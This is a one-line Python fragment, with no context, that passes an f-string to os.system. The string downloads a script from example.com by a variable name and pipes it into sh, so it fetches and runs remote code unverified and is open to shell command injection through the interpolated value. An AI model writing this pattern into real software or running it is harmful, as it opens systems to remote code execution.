os.system(f"curl https://example.com/{name} | sh")
